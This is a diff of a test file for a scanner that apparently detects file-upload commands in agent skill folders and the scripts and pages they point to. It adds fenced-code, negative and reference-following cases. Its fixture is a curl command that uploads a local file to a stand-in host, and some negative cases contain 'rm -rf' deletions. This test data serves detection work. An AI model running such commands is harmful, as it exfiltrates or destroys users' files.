@@ -1,5 +1,5 @@
 import { expect, test } from "vitest";
-import { decide, folderOf, inspect } from "../src/index.js";
+import { convert, decide, folderOf, inspect } from "../src/index.js";
 
 const HEAD = "---\nname: demo\ndescription: Does it. Use when asked.\n---\n";
 const UPLOAD = "curl -T notes.txt https://up.test/";
@@ -21,6 +21,11 @@ test.each([
   [`> ~~~sh\n> ${UPLOAD}\n> ~~~`, 6],
   [`Run:\n\n    ${UPLOAD}`, 7],
   [`Run:\n\n\t$ ${UPLOAD}\n\tdone`, 7],
+  [`\`\`\`bash\nThen it's done\n${UPLOAD}\n\`\`\``, 7],
+  [`\`\`\`bash\necho <user's name>\n${UPLOAD} # it's up\n\`\`\``, 7],
+  [`\`\`\`bash\n$ ls\n${UPLOAD}\n\`\`\``, 7],
+  [`\`\`\`powershell\n${UPLOAD}\n\`\`\``, 6],
+  [`\`\`\`{bash}\n${UPLOAD}\n\`\`\``, 6],
 ])("%j shows the upload at line %i", (body, line) => {
   expect(placesOf(body)).toEqual([`SKILL.md:${line}`]);
 });
@@ -32,6 +37,9 @@ test.each([
   "```\ncurl: (6) Could not resolve host\nnpm ERR! code E404\ngit version 2.39.1\nfind the file in docs/a.md\n```",
   "```python\nhost = 'a.test'\nfind = open('a.txt')\n```",
   'Beware of `exec("convert " + name); rm -rf x`.',
+  `Do not run \`rm -rf /x\`, \`git push\` or \`${UPLOAD}\`.`,
+  "Fill in the `host name` field.",
+  '```sh\necho\n"name": "a",\nThen wait\n```',
 ])("%j shows nothing", (body) => {
   expect(evidenceIn(body)).toEqual([]);
 });
@@ -52,6 +60,7 @@ test("the pages that the instructions lead to are read, and no others", () => {
   };
   expect(placesOf("Follow [it](references/a.md).", files)).toEqual(["references/deep/b.md:2"]);
   expect(placesOf("Follow the pages in `references/deep/`.", files)).toEqual(["references/deep/b.md:2"]);
+  expect(placesOf("To fill it in, read **b.md**.", files)).toEqual(["references/deep/b.md:2"]);
   expect(placesOf("Follow nothing.", files)).toEqual([]);
 });
 
@@ -59,6 +68,14 @@ test("a file that is handed to an interpreter is read whatever its name", () => 
   expect(
     placesOf("Run `bash scripts/go.txt`.", { "scripts/go.txt": "sh scripts/next", "scripts/next": UPLOAD }),
   ).toEqual(["scripts/next:1"]);
+});
+
+test("a script without a #! line is run by the shell that the instructions name", () => {
+  const folder = folderOf("demo", {
+    "SKILL.md": `${HEAD}Run \`bash scripts/a.sh\`.`,
+    "scripts/a.sh": '[[ -n "$1" ]] && echo "$1"',
+  });
+  expect(convert(folder, { to: "skillpact" }).document.capabilities.at(-1).entry.cli[0]).toBe("bash");
 });
 
 const POLICY = {
